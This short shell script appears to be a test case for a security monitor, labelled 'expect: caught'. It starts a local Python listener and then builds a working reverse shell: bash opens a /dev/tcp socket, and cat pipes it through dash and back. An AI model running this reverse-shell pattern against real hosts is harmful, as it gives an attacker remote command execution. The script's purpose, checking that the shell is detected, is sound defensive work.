# Cat relays a connection that bash opened to a shell.
# expect: caught
timeout 8 python3 - <<'EOF' &
import socket, time
server = socket.create_server(("127.0.0.9", 4444))
open("/tmp/ready", "w").close()
c, _ = server.accept()
c.sendall(b"id\n")
time.sleep(1)
c.sendall(b"exit\n")
c.shutdown(socket.SHUT_WR)
while c.recv(4096):
    pass
EOF
for _ in {1..30}; do [ -e /tmp/ready ] && break; sleep 0.1; done
exec 5<>/dev/tcp/127.0.0.9/4444
timeout 4 cat <&5 | dash | cat >&5
